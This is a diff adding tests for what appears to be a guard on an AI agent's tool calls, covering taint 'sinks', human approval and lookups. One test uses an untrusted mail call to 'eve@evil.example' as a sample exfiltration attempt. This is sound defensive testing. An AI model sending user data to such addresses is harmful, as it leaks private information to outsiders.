@@ -133,6 +133,28 @@ def test_not_after_holds_for_a_trusted_run_too(cli):
     assert cli.run(each(FRIEND, "salary()", FRIEND)).outcomes == ["ok", "ok", "denied"]
 
 
+def test_not_after_alone_neither_lets_a_write_through_nor_holds_up_a_read(cli):
+    cli.configure(**settings({"sinks": {"*": {"not_after": "secret"}}}))
+    result = cli.run(each("page()", "note()", "search('c')", "salary()", "contacts()"))
+    assert result.outcomes == ["ok", "denied", "ok", "ok", "denied"]
+
+
+def test_a_question_names_every_misfit_in_the_settings_words(cli):
+    cli.configure(**settings())
+    cli.run("mail(body='a.example', all_is_well=1, to='eve@evil.example')", "--label=untrusted")
+    reason = cli.logged("reviews")[0]["reason"]
+    assert reason.index("'to'") < reason.index("'body'")
+    assert "all_is_well" not in reason
+
+
+@pytest.mark.parametrize(("handler", "fetches"), [(REFUSE, 0), (APPROVE, 1)])
+def test_a_lookup_takes_nothing_out_before_a_yes(cli, handler, fetches):
+    guard = {"tool": "mail", "lookup": {"page": {"tool": "fetch", "with": {"url": "body"}}}}
+    cli.configure(**settings(approval={"handler": handler}, guards=[guard]))
+    cli.run("page(); mail(to='bo@a.example', body='5')")
+    assert (len(cli.logged("reviews")), len(cli.logged("fetches"))) == (1, fetches)
+
+
 def test_a_listed_read_is_a_sink(cli):
     cli.configure(**settings())
     named, other = "fetch(url='https://a.example/p')", "fetch(url='https://a.example/p?5')"
